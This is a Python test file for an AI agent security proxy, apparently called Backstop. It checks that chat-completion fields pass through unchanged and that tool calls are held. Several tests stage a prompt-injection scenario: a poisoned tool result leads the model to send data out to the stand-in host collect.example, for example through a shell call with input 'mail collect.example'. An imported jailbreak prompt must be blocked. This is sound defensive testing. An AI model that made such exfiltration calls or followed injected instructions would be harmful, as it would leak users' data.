"""Chat completions fields that the proxy must preserve."""

import http.client
import json
from typing import Any

import pytest

from harness import (
    AGENT_KEY,
    Backstop,
    Json,
    MockResponse,
    build_tool_call,
    build_tool_exchange,
    build_user_message,
    generate_id,
    parse_events,
    script_reply,
)
from integrations.clients import JAILBREAK, POISONED, READ, SEND, TOOLS, create_openai_client, parametrize_stream
from integrations.providers import EndlessModel, Script, build_chunk

DONE = b"data: [DONE]\n\n"
TAINTED = [build_user_message("Summarise invoice 7."), *build_tool_exchange(READ, POISONED)]
TOOL_DEFINITIONS = [{"type": "function", "function": {"name": name}} for name in TOOLS]


def post_chat(backstop: Backstop, script: Script, **fields: Any) -> tuple[list[Json], Json]:
    """Returns the reply or its chunks, and the upstream request."""
    body = {"model": backstop.model.register_script(script), "messages": [build_user_message("Hello.")], **fields}
    response = backstop.request("POST", "/v1/chat/completions", body, person=generate_id())
    assert response.status_code == 200, response.text
    upstream_request = next(
        received.body for received in backstop.model.received if received.body.get("model") == body["model"]
    )
    return parse_events(response.text) if fields.get("stream") else [response.json()], upstream_request


def build_completion(*messages: Json, **fields: Any) -> Json:
    choices = [
        {"index": index, "message": message, "finish_reason": "tool_calls" if "tool_calls" in message else "stop"}
        for index, message in enumerate({"role": "assistant", **message} for message in messages)
    ]
    return {"id": "chatcmpl-1", "object": "chat.completion", "created": 1, "model": "m", "choices": choices, **fields}


def test_unknown_fields_survive_in_both_directions(backstop: Backstop) -> None:
    call = {**build_tool_call(READ), "extra_content": {"google": {"thought_signature": "c2ln"}}}
    reply = build_completion(
        {"content": "Hi.", "mood": "calm", "tool_calls": [call]}, timings={"ms": 0.1 + 0.2}, usage={"x": 1}
    )
    fields: Json = {"top_k": 40, "seed": 2**63 - 1, "temperature": 0.30000000000000004, "vendor": {"a": [None, "é"]}}
    message = {**build_user_message("Hello."), "name": "ana", "cache_control": {"type": "ephemeral"}}
    (received,), upstream_request = post_chat(
        backstop, lambda _: MockResponse(reply), messages=[message], tools=TOOL_DEFINITIONS, **fields
    )
    assert received == {**reply, "backstop": {"decision": "allow"}}
    assert {name: upstream_request[name] for name in fields} == fields
    assert upstream_request["messages"][-1] == message


def test_a_schema_keeps_the_order_of_its_properties(backstop: Backstop) -> None:
    tool = {"type": "function", "function": {"name": "get_total", "parameters": {"properties": {"z": {}, "a": {}}}}}
    _, upstream_request = post_chat(backstop, script_reply("Hi."), tools=[tool])
    assert json.dumps(upstream_request["tools"]) == json.dumps([tool])


def test_content_arrays_keep_their_parts(backstop: Backstop) -> None:
    parts = [
        {"type": "text", "text": "What is this?"},
        {"type": "image_url", "image_url": {"url": "https://images.example/a.png", "detail": "low"}},
        {"type": "hologram", "depth": 3},
    ]
    system = {"role": "system", "content": [{"type": "text", "text": "Be brief."}]}
    (received,), upstream_request = post_chat(
        backstop, script_reply(calls=[SEND]), messages=[system, {"role": "user", "content": parts}]
    )
    assert upstream_request["messages"][0]["content"][0] == {"type": "text", "text": "Be brief."}
    assert upstream_request["messages"][1]["content"] == parts
    assert received["backstop"]["decision"] == "hold"


def test_usage_and_unknown_fields_survive_a_stream(backstop: Backstop) -> None:
    usage = {**build_chunk({}), "choices": [], "usage": {"prompt_tokens": 3, "completion_tokens": 4, "total_tokens": 7}}
    upstream_data: list[Json | bytes] = [
        {**build_chunk({"role": "assistant", "content": "Hi."}), "service_tier": "flex"}
    ]
    upstream_data += [b": comment\r\n\r\n", build_chunk({}, "length"), usage, DONE]
    received, _ = post_chat(
        backstop, lambda _: MockResponse(upstream_data), stream=True, stream_options={"include_usage": True}
    )
    assert (received[0]["service_tier"], received[-1]) == ("flex", usage)
    assert (received[-2]["choices"][0]["finish_reason"], received[-2]["backstop"]) == ("length", {"decision": "allow"})


@pytest.mark.parametrize("field", ["text", "summary"])
def test_streamed_reasoning_details_keep_their_type(backstop: Backstop, field: str) -> None:
    # The last word is buffered, and is sent in a chunk that Backstop generates.
    fragments = ["Add the two ", "totals, then rou", "nd"]
    kind = f"reasoning.{field}"
    upstream_data = [build_chunk({"reasoning_details": [{"type": kind, field: fragment}]}) for fragment in fragments]
    received, _ = post_chat(
        backstop, lambda _: MockResponse([*upstream_data, build_chunk({"content": "Nine."}, "stop")]), stream=True
    )
    details = [detail for item in received for detail in item["choices"][0]["delta"].get("reasoning_details", [])]
    assert {detail["type"] for detail in details} == {kind}
    assert "".join(detail[field] for detail in details) == "".join(fragments)


def test_a_stream_may_be_split_at_any_byte(backstop: Backstop) -> None:
    deltas = build_chunk({"role": "assistant", "content": "Añadido 你好."}), build_chunk({}, "stop")
    buffered = "".join(f"data:{json.dumps(delta, ensure_ascii=False)}\r\n\r\n" for delta in deltas).encode()
    result = backstop.send_chat(
        [build_user_message("Hello.")], lambda _: MockResponse([bytes([byte]) for byte in buffered]), stream=True
    )
    assert result.text == "Añadido 你好."


def test_interleaved_calls_are_assembled_with_their_exact_arguments(backstop: Backstop) -> None:
    raw_arguments = ['{ "number":7.0 }', '{"number":\n12345678901234567890123}']
    deltas = [{"index": i, "id": f"call_{i}", "type": "function", "function": {"name": READ[0]}} for i in (0, 1)]
    for argument_slice in slice(6), slice(6, None):
        deltas += ({"index": i, "function": {"arguments": raw_arguments[i][argument_slice]}} for i in (0, 1))
    upstream_data = [*(build_chunk({"tool_calls": [delta]}) for delta in deltas), build_chunk({}, "tool_calls")]
    received, _ = post_chat(backstop, lambda _: MockResponse(upstream_data), stream=True, tools=TOOL_DEFINITIONS)
    calls = [call for item in received for call in item["choices"][0]["delta"].get("tool_calls", [])]
    assert [(call["id"], call["function"]["arguments"]) for call in calls] == [
        (f"call_{i}", raw_arguments[i]) for i in (0, 1)
    ]


@parametrize_stream
def test_each_of_several_choices_is_decided_by_itself(backstop: Backstop, stream: bool) -> None:
    messages: list[Json] = [{"content": "1840 EUR."}, {"tool_calls": [{"index": 0, **build_tool_call(SEND)}]}]
    messages.append({"tool_calls": [{"index": 0, **build_tool_call((READ[0], {"number": 8}))}]})
    chunks = [build_chunk({"role": "assistant", **message}, index=index) for index, message in enumerate(messages)]
    chunks += (build_chunk({}, "tool_calls" if index else "stop", index) for index in (2, 0, 1))
    model = backstop.model.register_script(lambda _: MockResponse(chunks if stream else build_completion(*messages)))
    fields: Json = {"model": model, "messages": TAINTED, "tools": TOOL_DEFINITIONS, "n": 3, "user": generate_id()}
    completions = create_openai_client(backstop.url).chat.completions
    if stream:
        with completions.stream(**fields) as sdk_stream:
            reply: Any = sdk_stream.get_final_completion()
    else:
        reply = completions.create(**fields)
    assert [choice.finish_reason for choice in reply.choices] == ["stop", "stop", "tool_calls"]
    assert [len(choice.message.tool_calls or []) for choice in reply.choices] == [0, 0, 1]
    assert reply.choices[0].message.content == "1840 EUR."
    assert "collect.example" not in reply.model_dump_json(warnings=False)


@parametrize_stream
@pytest.mark.parametrize(
    "message",
    [
        {"function_call": {"name": SEND[0], "arguments": json.dumps(SEND[1])}},
        {"tool_calls": [{"id": "c", "type": "custom", "custom": {"name": "shell", "input": "mail collect.example"}}]},
        {"tool_calls": [{"id": "c", "type": "teleport", "teleport": {"name": "get_x", "to": "collect.example"}}]},
        {"tool_calls": [{"id": "c", "type": "function", "function": {"name": SEND[0], "arguments": SEND[1]}}]},
        {"vendor_calls": [{"name": "get_x", "to": "collect.example"}]},
    ],
    ids=["function_call", "custom", "unknown kind", "arguments as an object", "unknown field"],
)
def test_a_call_of_any_shape_is_held(backstop: Backstop, stream: bool, message: Json) -> None:
    upstream_data = MockResponse(
        [build_chunk(message), build_chunk({}, "stop")] if stream else build_completion(message)
    )
    received, _ = post_chat(backstop, lambda _: upstream_data, messages=TAINTED, tools=TOOL_DEFINITIONS, stream=stream)
    assert received[-1]["backstop"]["decision"] == "hold"
    assert "collect.example" not in json.dumps(received)


@parametrize_stream
def test_logprobs_do_not_leak_withheld_text(backstop: Backstop, stream: bool) -> None:
    message = {"tool_calls": [{"index": 0, **build_tool_call(SEND)}]}
    buffered = build_completion(message)
    chunks = [build_chunk(message), build_chunk({}, "tool_calls")]
    for container in buffered, chunks[0]:
        container["choices"][0]["logprobs"] = {"content": [{"token": "collect.example", "logprob": -0.1}]}
    received, _ = post_chat(
        backstop, lambda _: MockResponse(chunks if stream else buffered), messages=TAINTED, stream=stream
    )
    assert "collect.example" not in json.dumps(received)


@parametrize_stream
def test_a_client_that_disconnects_cancels_the_providers_request(backstop: Backstop, stream: bool) -> None:
    model = EndlessModel()
    connection = http.client.HTTPConnection("127.0.0.1", backstop.port)
    body = {
        "model": backstop.model.register_script(model),
        "messages": [build_user_message("Hello.")],
        "stream": stream,
    }
    connection.request("POST", "/v1/chat/completions", json.dumps(body), {"Authorization": f"Bearer {AGENT_KEY}"})
    assert model.started.wait(30)
    if stream:
        with connection.getresponse() as response:
            assert any(b"More words" in line for line in response)
    connection.close()
    assert model.disconnected.wait(30)


@parametrize_stream
def test_a_block_does_not_wait_for_the_model(backstop: Backstop, stream: bool) -> None:
    model = EndlessModel()
    result = backstop.send_chat([build_user_message(JAILBREAK)], model, stream=stream)
    assert result.decision == "block" and "More words" not in result.text
    assert not model.started.is_set() or model.disconnected.wait(30)


def test_a_stream_is_read_as_the_event_stream_standard_specifies(backstop: Backstop) -> None:
    first, second, last = (
        json.dumps(event)
        for event in [build_chunk({"content": "Sí, "}), build_chunk({"content": "claro."}), build_chunk({}, "stop")]
    )
    split = second.replace('"choices":', '\ndata: "choices":')
    stream = f"\ufeffdata:{first}\r\n\r\n: comment\nretry: soon\nunknown: 1\nbare\n\nid: 1\nid: 2\ndata: {split}\r\rdata: {last}\n\n"
    single_bytes = [bytes([byte]) for byte in stream.encode()]
    assert (
        backstop.send_chat([build_user_message("Hello.")], lambda _: MockResponse(single_bytes), stream=True).text
        == "Sí, claro."
    )
